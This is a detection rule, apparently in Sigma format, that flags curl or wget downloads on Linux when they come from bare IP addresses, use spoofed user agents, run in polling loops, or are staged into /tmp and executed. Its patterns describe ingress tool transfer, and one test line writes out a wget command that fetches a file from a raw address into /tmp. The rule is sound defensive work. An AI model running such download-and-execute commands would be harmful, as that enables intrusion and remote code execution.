title: Download from a bare address, under a false name, polled or run at once
id: suspicious-download
description: >-
  Releases come from named hosts over TLS. This one looks like a tool being brought in.
level: medium
tags: [attack.command-and-control, attack.t1105, attack.t1071.001, attack.t1571]
logsource: {product: linux, category: process_creation}
detection:
  client:
    Program: [curl, wget]
  bare_address:
    Args|re: '^(?:\w+://)?\d+\.\d+\.\d+\.\d+(?:[:/]|$)'
  local:
    Args|re: '^(?:\w+://)?(?:127\.|0\.0\.0\.0|10\.|192\.168\.|172\.(?:1[6-9]|2\d|3[01])\.)'
  false_name:
    Args|cased: [-A, -U, --user-agent, --user-agent=*]
  into_scratch:
    Modifies|re: '^/(?:tmp|var/tmp|dev/shm)/[^/.]+$'
    Script|re: '(?:&&|;|\n) */(?:tmp|var/tmp|dev/shm)/'
  polled:
    Script|re: 'while (?:true|:) *; *do [^\n]*(?:curl|wget) [^\n]*://[\w-]+\.[a-z][^\n]*sleep [^\n]*done'
  leaves_the_loop:
    Script|contains: break
  script:
    Args|re: '\.(?:sh|elf|bin|py)$'
    Script|re: 'chmod (?:[ua]?\+x|7)|[;&\n] *(?:ba)?sh '
  installer:
    - Args|expand: '%installers%'
    - Args|re|i: 'https://.*(?:install|conda|forge|setup|bootstrap|llvm|cmake)'
  condition: >-
    client and ((bare_address and not local) or false_name or (polled and not leaves_the_loop) or ((script or
    into_scratch) and not installer))
response: block_destination
falsepositives:
  - An internal mirror known only by its address.
next_steps: Look at the file, and whether it ran.
tests:
  - {name: a bare address, match: true, command: 'wget http://192.0.2.7:8000/x -O /tmp/x'}
  - {name: a release, match: false, command: 'curl -LO https://example.com/tool-1.2.tar.gz'}
